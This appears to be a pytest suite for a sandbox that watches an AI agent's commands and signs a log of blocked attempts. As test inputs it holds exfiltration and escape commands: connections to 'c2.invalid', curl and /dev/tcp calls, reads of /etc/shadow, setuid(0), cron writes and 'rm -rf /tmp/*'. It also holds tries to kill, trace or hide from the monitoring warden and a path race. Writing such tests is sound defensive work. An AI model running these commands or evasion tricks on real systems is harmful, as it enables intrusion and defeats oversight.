"""Each class of block, on each back end, from programs that hide their errors.

Every network attempt is aimed at a `.invalid` name, or at an address in the
sandbox's own network namespace, which the self-test has shown to have no route.
"""

import base64
import datetime
import os
import platform
import re
import socket
import textwrap
from pathlib import Path

import pytest
from harness import Pause, attempts, classes, processes_with

QUIETLY = """
import ctypes, os, socket, sys
libc = ctypes.CDLL(None, use_errno=True)
for attempt in sys.argv[1:]:
    try:
        exec(attempt)
    except Exception:
        pass
"""


def quietly(vault, *statements):
    task = vault.exec("python3", "-c", QUIETLY, *statements)
    assert (task["outcome"], task["exit_code"], task["stderr"]) == ("exited", 0, "")
    return task


def run_c(vault, source, *options):
    source = (
        "#define _GNU_SOURCE\n"
        + "".join(
            f"#include <{name}.h>\n"
            for name in [
                "errno",
                "fcntl",
                "pthread",
                "stdio",
                "string",
                "sys/syscall",
                "unistd",
            ]
        )
        + textwrap.dedent(source)
    )
    script = 'printf %s "$1" > /tmp/a.c && cc -w -static -pthread -o /tmp/a /tmp/a.c && eval "$2"'
    return vault.exec("sh", "-c", script, "sh", source, *(options or ["/tmp/a"]))


def test_three_attempts_give_three_signed_rows(sandbox):
    log = sandbox.home / "provenance.log"
    before = len(log.read_text().splitlines())
    task = quietly(
        sandbox,
        "open('/etc/cron.d/x', 'w')",
        "socket.create_connection(('c2.invalid', 4444))",
        "os.setuid(0)",
    )
    assert attempts(task) == [
        ("filesystem_escape", "write", "/etc/cron.d/x"),
        ("network_exfil", "connect to", "c2.invalid:4444"),
        ("privilege_escalation", "call", "setuid(0)"),
    ]
    assert {
        (block["source"], block["count"], block["process"][:10])
        for block in task["blocks"]
    } == {("kernel", 1, "python3 -c")}
    rows = log.read_text().splitlines()[before:]
    assert len(rows) == 3
    assert re.fullmatch(
        r"\d{4}-\d\d-\d\d \d\d:\d\d — agent tried to write /etc/cron\.d/x — sandbox blocked — "
        rf"evidence signed {task['blocks'][0]['commit']} \(task {task['task_id'][:8]}\)",
        rows[0],
    )
    assert "3 evidence" in sandbox.run("verify", task["task_id"]).text


def test_filesystem_escape_names_the_call_and_the_resolved_path(sandbox):
    cases = {
        "open('/usr/bin/env', 'a')": ("write", "/usr/bin/env"),
        "os.mkdir('/usr/new')": ("create", "/usr/new"),
        "os.unlink('/bin/ls')": ("delete", "/usr/bin/ls"),
        "os.rename('/etc/group', '/tmp/g')": ("rename", "/etc/group"),
        "open('f', 'w'); os.rename('f', '/etc/f')": ("rename", "/etc/f"),
        "os.link('f', '/etc/hard')": ("link", "/etc/hard"),
        "os.link('/etc/shadow', 's')": ("link", "/etc/shadow"),
        "os.symlink('/tmp', '/etc/soft')": ("link", "/etc/soft"),
        "os.chmod('/usr/bin/env', 0o4777)": ("chmod", "/usr/bin/env"),
        "os.fchmod(os.open('/input/context', 0), 0o666)": ("chmod", "/input/context"),
        "open('/input/context', 'w')": ("write", "/input/context"),
        "os.truncate('/etc/group', 0)": ("truncate", "/etc/group"),
        "os.chown('/usr', 5, 5)": ("chown", "/usr"),
        "open('../tmp/../etc/up', 'w')": ("write", "/etc/up"),
        "os.symlink('/etc/behind', '/tmp/l'); open('/tmp/l', 'w')": (
            "write",
            "/etc/behind",
        ),
        "os.open('at', os.O_CREAT, dir_fd=os.open('/etc', os.O_DIRECTORY))": (
            "write",
            "/etc/at",
        ),
        "open('/proc/self/root/etc/magic', 'w')": ("write", "/etc/magic"),
        "open('/repository', 'w')": ("write", "/repository"),
        "socket.socket(socket.AF_UNIX).bind('/run/s')": ("create", "/run/s"),
    }
    task = quietly(sandbox, *cases)
    assert attempts(task) == [("filesystem_escape", *row) for row in cases.values()]
    assert all(block["call"] for block in task["blocks"])


def test_a_write_below_a_missing_directory_gets_the_kernels_own_error(sandbox):
    cases = {
        "open('/absent/a', 'w')": "ENOENT",
        "os.mkdir('/absent/b')": "ENOENT",
        "open('f', 'w'); os.rename('f', '/absent/c')": "ENOENT",
        "socket.socket(socket.AF_UNIX).bind('/absent/d')": "ENOENT",
        "open('/etc/group/e', 'w')": "ENOTDIR",
        "open('/absent', 'w')": "EROFS",
    }
    report = "except OSError as error: print(errno.errorcode[error.errno])"
    tries = "".join(f"try: {case}\n{report}\n" for case in cases)
    task = sandbox.exec("python3", "-c", f"import errno, os, socket\n{tries}")
    assert task["stdout"].split() == list(cases.values())
    assert [block["class"] for block in task["blocks"]] == ["filesystem_escape"] * 6


def test_network_exfil_names_the_host_or_the_address(sandbox):
    udp, udp6 = (
        "socket.socket(type=socket.SOCK_DGRAM)",
        "socket.socket(socket.AF_INET6, socket.SOCK_DGRAM)",
    )
    query = r"b'id\1\0\0\1\0\0\0\0\0\0\4data\7invalid\0\0\20\0\1'"
    cases = {
        "socket.create_connection(('a.invalid', 443))": "a.invalid:443",
        f"{udp}.sendto(b'x', ('b.invalid', 514))": "b.invalid:514",
        "socket.socket().connect(('192.0.2.1', 80))": "192.0.2.1:80",
        "socket.socket(socket.AF_INET6).connect(('2001:db8::1', 81))": "[2001:db8::1]:81",
        "socket.socket(socket.AF_INET6).connect(('::ffff:192.0.2.2', 82))": "192.0.2.2:82",
        f"{udp}.connect(('192.0.2.3', 83))": "192.0.2.3:83",
        f"{udp6}.sendmsg([b'x'], [], 0, ('2001:db8::2', 84))": "[2001:db8::2]:84",
        f"{udp}.sendto({query}, ('192.0.2.4', 53))": "data.invalid at 192.0.2.4:53",
        "socket.socket(socket.AF_UNIX).connect('/run/engine.invalid')": "/run/engine.invalid",
        "socket.socket(socket.AF_PACKET, socket.SOCK_RAW)": "a raw socket",
        "socket.getaddrinfo('secret.only-looked-up.invalid', None)": "secret.only-looked-up.invalid",
    }
    task = quietly(sandbox, *cases)
    assert [block["target"] for block in task["blocks"]] == list(cases.values())
    assert set(classes(task)) == {"network_exfil"}


def test_real_clients_give_one_row_each(sandbox):
    task = sandbox.sh(
        "curl -s http://c.invalid:8080; git ls-remote https://g.invalid/r; echo > /dev/tcp/b.invalid/9"
    )
    assert [block["target"] for block in task["blocks"]] == [
        "c.invalid:8080",
        "g.invalid:443",
        "b.invalid:9",
    ]


def test_the_hosts_loopback_is_out_of_reach(sandbox):
    with socket.create_server(("127.0.0.1", 0)) as listener:
        task = sandbox.sh(f"echo > /dev/tcp/127.0.0.1/{listener.getsockname()[1]}")
        listener.setblocking(False)
        with pytest.raises(BlockingIOError):
            listener.accept()
    assert "Connection refused" in task["stderr"]


def test_privilege_escalation(sandbox):
    cases = {
        "os.setgid(0)": "setgid(0)",
        "os.setresuid(0, -1, 0)": "setresuid(0, -1, 0)",
        "os.setgroups([0])": "setgroups()",
        "libc.mount(b'none', b'/tmp', b'tmpfs', 0, None)": "mount(/tmp)",
        "libc.unshare(0x10000000 | 0x40000000)": "unshare(new user, network namespace)",
        "libc.setns(0, 0)": "setns()",
        "os.chroot('/tmp')": "chroot(/tmp)",
        "os.mknod('/tmp/disk', 0o60600, 2048)": "/tmp/disk",
    }
    task = quietly(sandbox, *cases)
    assert [block["target"] for block in task["blocks"]] == list(cases.values())
    assert set(classes(task)) == {"privilege_escalation"}


def test_arbitrary_user(sandbox):
    task = sandbox.sh(
        "cat /etc/passwd /etc/shadow; ln -s /etc/passwd p; cat p; grep -rs root /etc/ >/dev/null; cd /etc; cat ./sudoers"
    )
    assert {
        (block["class"], block["target"], block["count"]) for block in task["blocks"]
    } == {
        ("arbitrary_user", "/etc/passwd", 3),
        ("arbitrary_user", "/etc/shadow", 2),
        ("arbitrary_user", "/etc/sudoers", 1),
    }
    assert task["stdout"] == ""


def test_a_runtimes_own_user_lookup_gets_only_the_usual_names(sandbox):
    def read(mark, path, flags="O_CLOEXEC"):
        return run_c(
            sandbox,
            f"""const char* mark = "{mark}";
            int main() {{
                char text[4096];
                int size = read(open({path}, {flags}), text, sizeof text);
                write(1, text, size < 0 ? 0 : size);
            }}""",
        )

    # What the warden knows Go's and musl's lookups by.
    go, musl = "os/user.readColonFile", "/var/run/nscd/socket"
    for task in (read(go, 'strdup("/etc/passwd")'), read(musl, '"/etc/passwd"')):
        assert task["blocks"] == []
        assert re.findall(r"^\w+", task["stdout"], re.M) == ["root", "nobody", "agent"]
        assert task["steps"][0]["result"]["probes"] == {"look up a user": 1}
    for task in (
        read("", '"/etc/passwd"'),
        read(go, 'strdup("/etc/shadow")'),
        read(musl, 'strdup("/etc/passwd")'),
        read(musl, '"/etc/passwd"', "0"),
    ):
        assert (classes(task), task["stdout"]) == (["arbitrary_user"], "")


@pytest.mark.parametrize(
    "command",
    [
        "mkdir d; cd d; rmdir ../d; cat ../s",
        "mkdir d; cd d; rmdir ../d; cat /proc/self/cwd/../s",
        "mkdir -p d/e; exec 3<d/e; rm -r d; cat /proc/self/fd/3/../../s",
        "cat /lib/../../repo/s",
    ],
)
def test_a_link_behind_a_deleted_directory_or_another_link_is_seen(sandbox, command):
    task = sandbox.sh(f"ln -s /etc/shadow /repo/s; cd /repo; {command}")
    assert attempts(task) == [("arbitrary_user", "read", "/etc/shadow")]


def test_an_oom_kill_of_the_step_or_of_a_child(sandbox):
    sandbox.need_limit("memory")
    hog = "x = b'x' * (700 << 20)"
    task = sandbox.python(hog)
    assert (task["outcome"], attempts(task)) == (
        "out_of_memory",
        [("resource_exhaustion", "exceed", "the memory limit of 512 MiB")],
    )
    assert task["steps"][0]["result"]["usage"]["peak_memory_bytes"] > 500 << 20
    hidden = sandbox.sh(f'python3 -c "{hog}" 2>/dev/null; exit 0')
    assert (hidden["outcome"], hidden["exit_code"], attempts(hidden)) == (
        "exited",
        0,
        attempts(task),
    )


def test_the_pids_limit(sandbox):
    sandbox.need_limit("pids")
    task = run_c(
        sandbox,
        "int main() { pthread_t t; for (int i = 0; i < 300; i++) pthread_create(&t, 0, pause, 0); }",
    )
    assert (task["exit_code"], attempts(task)) == (
        0,
        [("resource_exhaustion", "exceed", "the pids limit of 256")],
    )


def test_a_full_scratch_disk_even_if_it_is_emptied_again(sandbox):
    task = sandbox.sh("cat /dev/zero > /tmp/f 2>/dev/null; rm /tmp/f")
    assert (task["exit_code"], attempts(task)) == (
        0,
        [("resource_exhaustion", "fill", "the scratch disk /tmp")],
    )


def test_a_process_left_behind_is_killed_at_once(sandbox):
    child, daemon = Pause(), Pause()
    task = sandbox.sh(
        "started() { until grep -qa ^sleep /proc/$!/cmdline; do :; done; }; "
        f"{child} & started; setsid nohup {daemon} >/dev/null 2>&1 & started; echo done",
        "--timeout",
        "500s",
    )
    assert (task["stdout"], task["exit_code"]) == ("done\n", 0)
    assert sorted(attempts(task)) == [
        ("persistent_process", "leave running", str(each)) for each in (child, daemon)
    ]
    assert not child.pids() and not daemon.pids()
    reaped = task["steps"][0]["result"]["usage"]["last_reaped"]
    assert task["create_time"] <= reaped <= task["end_time"]
    assert datetime.datetime.fromisoformat(reaped)


@pytest.mark.parametrize(
    ("script", "process", "whereabouts"),
    [
        (
            "sleep 100; true",
            "sleep 100",
            r"pc 0x\w+ in \S+/libc\.so\.6\+0x\w+, blocked in clock_nanosleep",
        ),
        (
            "python3 -c 'while True: pass'; true",
            "python3 -c while True: pass",
            r"pc 0x\w+ in /usr/\S+, running",
        ),
    ],
)
def test_a_timeout_says_where_the_step_was(sandbox, script, process, whereabouts):
    task = sandbox.sh(script, "--timeout", "2s")
    assert (task["outcome"], task["exit_code"], classes(task)) == (
        "timed_out",
        124,
        ["time_bomb"],
    )
    assert task["blocks"][0]["process"] == process
    assert re.fullmatch(whereabouts, task["blocks"][0]["detail"])


def test_a_loop_that_writes_stops_at_its_timeout(sandbox):
    loop = "while :; do date >> f; sleep 1; done"
    task = sandbox.sh(loop, "--timeout", "2s")
    assert (task["outcome"], classes(task)) == ("timed_out", ["time_bomb"])
    assert not processes_with(f"bash -c {loop}")


def test_output_travels_as_bytes(sandbox):
    task = sandbox.sh(r"printf '\344'; sleep 1; printf '\270\255\377\000'")
    assert base64.b64decode(task["stdout_base64"]) == b"\xe4\xb8\xad\xff\0"
    assert task["stdout"] == "中\ufffd\0"


def test_a_flood_of_output_keeps_its_head_and_tail(sandbox):
    task = sandbox.sh("echo first; yes | head -c 200000000; echo last")
    output = task["steps"][0]["result"]["stdout"]
    assert task["stdout"].startswith("first\ny\n") and task["stdout"].endswith(
        "y\nlast\n"
    )
    assert len(task["stdout"]) + output["dropped_bytes"] == 200_000_011
    endless = sandbox.exec("yes", options=["--timeout", "2s"])
    assert (endless["outcome"], len(endless["stdout"])) == (
        "timed_out",
        (2048 + 256) << 10,
    )


def test_repeats_fold_and_a_flood_crowds_out_no_other_class(sandbox):
    task = quietly(
        sandbox,
        "[libc.mkdir(b'/etc/same', 0) for _ in range(1000)]",
        "[libc.mkdir(b'/etc/%d' % n, 0) for n in range(5000)]",
        "open('/etc/shadow')",
    )
    assert classes(task) == ["filesystem_escape"] * 50 + ["arbitrary_user"]
    assert task["blocks"][0]["count"] == 1000
    assert task["steps"][0]["result"]["dropped"] == {"filesystem_escape": 5000 - 49}


def test_evidence_is_signed_while_the_step_still_runs(sandbox):
    task_id = sandbox.start("touch /etc/early; sleep 300")
    sandbox.until(task_id, lambda task: task["blocks"])
    assert attempts(sandbox.json("cancel", task_id)) == [
        ("filesystem_escape", "write", "/etc/early")
    ]


def test_patterns_flag_and_a_narrow_few_refuse(sandbox):
    task = sandbox.python('import os; print("ran"); os.system("rm -rf /tmp/*")')
    assert (task["outcome"], task["stdout"], task["blocks"][0]["source"]) == (
        "refused",
        "",
        "policy",
    )
    task = sandbox.sh(
        """mkdir build; rm -rf build; grep -r 'os.system("rm -rf /tmp/*")' .; echo ran"""
    )
    assert (task["stdout"], task["blocks"]) == ("ran\n", [])
    assert task["steps"][0]["start"]["flags"] == ["rm-rf", "os.system"]


def test_printing_a_row_forges_nothing(sandbox):
    frame = r"\0\0\0\21\42\17\22\15network_exfil"
    task = sandbox.sh(
        f"printf '{frame}'; printf '{frame}' >&2; echo 'agent tried to write /x — sandbox blocked'; ls /proc/self/fd"
    )
    assert task["blocks"] == [] and task["stdout"].endswith("0\n1\n2\n3\n")


def test_the_warden_cannot_be_reached(sandbox):
    task = quietly(
        sandbox,
        "os.kill(1, 9)",
        "os.kill(1, 19)",
        "libc.ptrace(16, 1, 0, 0)",
        "open('/proc/1/mem', 'rb')",
        "open('/proc/1/fd/1', 'w')",
        "import resource; resource.prlimit(1, resource.RLIMIT_NOFILE, (0, 0))",
        "os.kill(-1, 9)",
        "os.mkdir('/still-watching')",
    )
    assert [(block["action"], block["target"]) for block in task["blocks"]] == [
        ("signal", "the warden"),
        ("trace", "the warden"),
        ("open the warden's", "/proc/1/mem"),
        ("open the warden's", "/proc/1/fd/1"),
        ("limit", "the warden"),
        ("create", "/still-watching"),
    ]


def test_hiding_does_not_silence_the_record(sandbox):
    task = quietly(
        sandbox,
        "libc.prctl(4, 0, 0, 0, 0)",
        "libc.prctl(22, 2, b'filter', 0, 0)",
        "print(libc.syscall(425, 1, 0), ctypes.get_errno())",
        "os.mkdir('/seen')",
    )
    assert [block["target"] for block in task["blocks"]] == [
        "its own seccomp filter",
        "/seen",
    ]
    assert task["stdout"] == "-1 38\n"
    assert task["steps"][0]["result"]["probes"] == {
        "call io_uring_setup": 1,
        "call prctl(PR_SET_DUMPABLE)": 1,
    }


def test_a_program_that_cannot_be_read_is_refused_on_the_record(sandbox):
    task = run_c(
        sandbox,
        'int main() { printf("%d", mkdir("/hidden", 0)); }',
        "chmod 111 /tmp/a; /tmp/a",
    )
    assert task["stdout"] == "-1" and classes(task) == ["filesystem_escape"]


@pytest.mark.skipif(platform.machine() != "x86_64", reason="these calls are x86's")
def test_32_bit_calls_are_refused_on_the_record(sandbox):
    task = run_c(
        sandbox,
        """
        int main() {
          long result;
          asm volatile("int $0x80" : "=a"(result) : "a"(39), "b"("/etc/x"), "c"(0));
          printf("%d %ld", (int)result, syscall(0x40000000 | SYS_mkdir, "/etc/x", 0));
        }""",
    )
    assert task["stdout"] == "-38 -1"
    assert attempts(task)[0] == (
        "privilege_escalation",
        "make the 32-bit call",
        "mkdir",
    )
    assert classes(task) == ["privilege_escalation"] * 2


def test_racing_a_path_gains_nothing(sandbox):
    task = run_c(
        sandbox,
        """
        #include <sys/stat.h>
        char path[16] __attribute__((aligned(16)));
        void* swap(void* _) {
          for (;;) {
            memcpy(path, "/etc/group\\0", 12); asm volatile("" ::: "memory");
            memcpy(path, "/etc/passwd", 12); asm volatile("" ::: "memory");
          }
        }
        int main() {
          struct stat secret, got;
          stat("/etc/passwd", &secret);
          pthread_t t;
          pthread_create(&t, 0, swap, 0);
          int won = 0, opened = 0;
          for (int i = 0; i < 20000; i++) {
            int fd = open(path, O_RDONLY);
            if (fd < 0) continue;
            fstat(fd, &got);
            opened++;
            won += got.st_ino == secret.st_ino;
            close(fd);
          }
          printf("%d %d", won, opened > 0);
        }""",
    )
    assert task["stdout"] == "0 1"


def test_a_hostile_path_stays_one_harmless_row(sandbox):
    path = "/etc/a\n2026-01-01 00:00 — agent tried\x1b[2J\u202e"
    log = sandbox.home / "provenance.log"
    before = log.read_text()
    task = quietly(sandbox, f"open({path!r}, 'w')")
    assert task["blocks"][0]["target"] == path
    row = log.read_text().removeprefix(before)
    assert (row.count("\n"), row.count(" — ")) == (1, 3)
    for text in (
        row,
        sandbox.run("status", task["task_id"]).text,
        sandbox.run("log", task["task_id"]).text,
    ):
        assert "\x1b" not in text and "\u202e" not in text


def test_a_lost_warden_fails_the_step(sandbox):
    pause = Pause()
    task_id = sandbox.start(f"touch /etc/before; exec {pause}")
    (step,) = pause.wait()
    os.kill(
        int(re.search(r"PPid:\t(\d+)", Path(f"/proc/{step}/status").read_text())[1]), 9
    )
    task = sandbox.until(task_id)
    assert (task["state"], task["outcome"], len(task["blocks"])) == (
        "failed",
        "sandbox_lost",
        1,
    )
    assert "warden was lost" in task["error"] and not pause.pids()
